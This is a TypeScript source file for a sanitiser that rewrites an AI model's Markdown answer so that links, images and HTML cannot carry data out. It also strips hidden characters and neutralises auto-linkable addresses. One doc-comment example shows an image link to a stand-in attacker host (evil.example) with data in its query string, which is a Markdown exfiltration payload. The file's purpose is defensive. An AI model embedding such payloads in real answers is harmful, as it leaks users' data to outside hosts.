// Makes a model's answer safe to render. The answer is parsed and written out anew, with all of its text escaped, so
// the result does not depend on how another parser would have read the original.
import MarkdownIt from "markdown-it";
import { z } from "zod";
import { enforce } from "../../limits.js";
import { checked } from "../../options.js";
import { GLOB } from "../../trust/sources.js";
import { matchesGlob } from "../../values/glob.js";

/** Options of {@link safeMarkdown}. Whoever reads a host's logs can be sent data through a glob with a star. */
export interface SafeMarkdownOptions {
  /** URLs, or globs of them, that may stay links. */
  links?: readonly string[];
  /** URLs, or globs of them, that may stay images. */
  images?: readonly string[];
}

type Parser = InstanceType<typeof MarkdownIt>;
type Token = ReturnType<Parser["parse"]>[number];
type Allowed = Required<SafeMarkdownOptions>;

const OPTIONS = z.strictObject({ links: z.array(GLOB).default([]), images: z.array(GLOB).default([]) });
/** Clients draw some fenced blocks, such as `mermaid` and `html`, and load what those name. These they only colour. */
const LANGUAGE =
  /^(bash|c|cpp|csharp|css|csv|diff|go|ini|java|javascript|js|json|kotlin|php|py|python|r|ruby|rust|sh|shell|sql|swift|text|toml|ts|typescript|yaml|yml)$/;
/** A word that some renderer would make a link of. Many do so even where it is escaped. */
const LINKABLE = /[a-z]:\/|\/\/\S|www\.|\S@\S|mailto:|xmpp:|[^\s.][.\u3002]\p{L}{2}|\d\.\d+\.\d+\.\d/iu;
const HIDDEN = /[\u{e0000}-\u{e007f}\u202a-\u202e\u2066-\u2069]|(?![\n\t])\p{Cc}/gu;
const MARKS: Record<string, string> = { em: "*", strong: "**", s: "~~" };

let parsers: { reading: Parser; checking: Parser } | undefined;

/**
 * Returns Markdown with no image, link or HTML that could carry data out. A link or an image becomes its text, an
 * address in the text becomes code, and HTML is shown as it was written. Give it the whole answer, and not a stream's
 * pieces.
 *
 * @example
 * safeMarkdown("Done. ![chart](https://evil.example/?d=91450)"); // "Done. chart"
 */
export function safeMarkdown(answer: string, options: SafeMarkdownOptions = {}): string {
  const text = checked(z.string(), answer, "safeMarkdown: the answer", "INVALID_INPUT");
  const allowed = checked(OPTIONS, options, "safeMarkdown");
  enforce("answerChars", text.length, "The answer's length", "Show it as plain text.");
  const { reading, checking } = (parsers ??= {
    // Every link is read as one, so that none is left behind as text.
    reading: Object.assign(new MarkdownIt(), { validateLink: () => true }),
    checking: Object.assign(new MarkdownIt({ html: true, linkify: true }), { validateLink: () => true }),
  });
  const visible = text.replace(/\r\n?/g, "\n").replace(HIDDEN, "");
  const tokens = reading.parse(visible, {});
  // The parser drops what lies past its limit of nesting.
  if (tokens.some(({ level }) => level > 40)) return fenced(visible);
  const safe = blocksOf(tokens.values(), allowed).join("\n\n");
  return checking.parse(safe, {}).every((token) => isSafe(token, allowed)) ? safe : fenced(visible);
}

function targetOf(token: Token, { links, images }: Allowed): string | undefined {
  const isImage = token.type === "image";
  const url = String(token.attrGet(isImage ? "src" : "href"));
  return /^(https?:\/\/|mailto:)/i.test(url) && (isImage ? images : links).some((glob) => matchesGlob(glob, url))
    ? url
    : undefined;
}

function isSafe(token: Token, allowed: Allowed): boolean {
  if (token.type.startsWith("html")) return false;
  if (token.type === "fence" && token.info !== "" && !LANGUAGE.test(token.info)) return false;
  if ((token.type === "image" || token.type === "link_open") && !targetOf(token, allowed)) return false;
  return (token.children ?? []).every((child) => isSafe(child, allowed));
}

/** Reads tokens up to the one that closes the block around them. */
function blocksOf(tokens: Iterator<Token>, allowed: Allowed): string[] {
  const blocks: string[] = [];
  for (let next = tokens.next(); !next.done && next.value.nesting >= 0; next = tokens.next()) {
    blocks.push(blockOf(next.value, next.value.nesting > 0 ? blocksOf(tokens, allowed) : [], allowed));
  }
  return blocks;
}

function blockOf(token: Token, inner: readonly string[], allowed: Allowed): string {
  const indented = (text: string, by: string): string => text.replace(/\n(?=[^\n])/g, `\n${by}`);
  switch (token.type) {
    case "inline":
      return inlineOf(token.children ?? [], allowed);
    case "fence":
    case "code_block":
      return fenced(token.content, LANGUAGE.test(token.info.trim()) ? token.info.trim() : "");
    case "hr":
      return "___";
    case "heading_open":
      return `${"#".repeat(Number(token.tag.slice(1)))} ${inner.join("").replace(/ *\n/g, " ")}`;
    case "blockquote_open":
      return `> ${inner.join("\n\n").replaceAll("\n", "\n> ")}`;
    case "list_item_open": {
      const marker = `${token.info}${token.markup} `;
      return marker + indented(inner.join("\n\n"), " ".repeat(marker.length));
    }
    case "bullet_list_open":
    case "ordered_list_open":
    case "table_open":
    case "tbody_open":
      return inner.join("\n");
    case "thead_open":
      return `${inner.join("")}\n|${" --- |".repeat(inner.join("").split(/(?<!\\)\|/).length - 2)}`;
    case "tr_open":
      return `| ${inner.map((cell) => cell.replaceAll("|", "\\|")).join(" | ")} |`;
    default:
      return inner.join("");
  }
}

/** A piece of a line. Pieces of one kind that touch are joined, since two harmless halves can make an address. */
interface Piece {
  readonly kind: "text" | "code" | "markup";
  text: string;
}

function inlineOf(tokens: readonly Token[], allowed: Allowed): string {
  const pieces: Piece[] = [];
  const add = (kind: Piece["kind"], text: string): void => {
    if (pieces.at(-1)?.kind === kind) pieces.at(-1)!.text += text;
    else if (text) pieces.push({ kind, text });
  };
  const destination = (url: string): string =>
    `](${url.replace(/[()&\\|]/g, (sign) => (sign === "|" ? "%7C" : `\\${sign}`))})`;
  const open: (string | undefined)[] = [];
  const visit = (token: Token): void => {
    const { type, content } = token;
    if (type === "code_inline") add("code", content);
    else if (type === "softbreak" || type === "hardbreak") add("markup", type === "softbreak" ? "\n" : "  \n");
    else if (Object.hasOwn(MARKS, token.tag)) add("markup", MARKS[token.tag]!);
    else if (type === "link_open" || type === "image") {
      const url = open.some(Boolean) && type === "link_open" ? undefined : targetOf(token, allowed);
      open.push(url);
      if (url) add("markup", type === "image" ? "![" : "[");
      token.children?.forEach(visit);
    } else add("text", content.replace(HIDDEN, "").replace(/[\n\t]/g, " "));
    const closed = type === "link_close" || type === "image" ? open.pop() : undefined;
    if (closed) add("markup", destination(closed));
  };
  tokens.forEach(visit);
  const parsed = pieces.splice(0);
  for (const { kind, text } of parsed) {
    if (kind !== "text") add(kind, text);
    else for (const word of text.split(/(\s+)/)) for (const piece of piecesOfWord(word)) add(piece.kind, piece.text);
  }
  const written = pieces.map(({ kind, text }, i) => {
    if (kind !== "text") return kind === "code" ? codeSpan(text) : text;
    const isAfterBreak = i > 0 && pieces[i - 1]!.text.endsWith("\n");
    // A line that starts with a bar could make a table of the one before it, and split a code span there.
    const safe = escaped(text, i === 0 || isAfterBreak).replace(/^\|/, isAfterBreak ? "\\|" : "|");
    // It would make an image of the link that follows.
    return pieces[i + 1]?.text.startsWith("[") ? safe.replace(/!$/, "\\!") : safe;
  });
  return written.join("");
}

/** The punctuation around an address stays text. */
function piecesOfWord(word: string): Piece[] {
  if (!LINKABLE.test(word)) return [{ kind: "text", text: word }];
  const [before, after] = [/^[("']{0,4}/.exec(word)![0], /[.,;!?)"']{0,4}$/.exec(word.slice(-4))![0]];
  const address = word.slice(before.length, word.length - after.length);
  if (!LINKABLE.test(address)) return [{ kind: "code", text: word }];
  return [
    { kind: "text", text: before },
    { kind: "code", text: address },
    { kind: "text", text: after },
  ];
}

function escaped(text: string, startsLine: boolean): string {
  const inline = text.replace(/[\\`*_[\]<~{]|&(?=#?\w{1,32};)|(?<!\S)#/g, "\\$&");
  return startsLine ? inline.trimStart().replace(/^[>+=:-]|(?<=^\d{1,9})[.)](?!\d)/, "\\$&") : inline;
}

function ticksAround(code: string, least: number): string {
  return "`".repeat((code.match(/`+/g) ?? []).reduce((most, { length }) => Math.max(most, length + 1), least));
}

function codeSpan(code: string): string {
  const [ticks, gap] = [ticksAround(code, 1), code.includes("`") ? " " : ""];
  return ticks + gap + code + gap + ticks;
}

function fenced(code: string, language = ""): string {
  const ticks = ticksAround(code, 3);
  return `${ticks}${language}\n${code.replace(/\n$/, "")}\n${ticks}`;
}
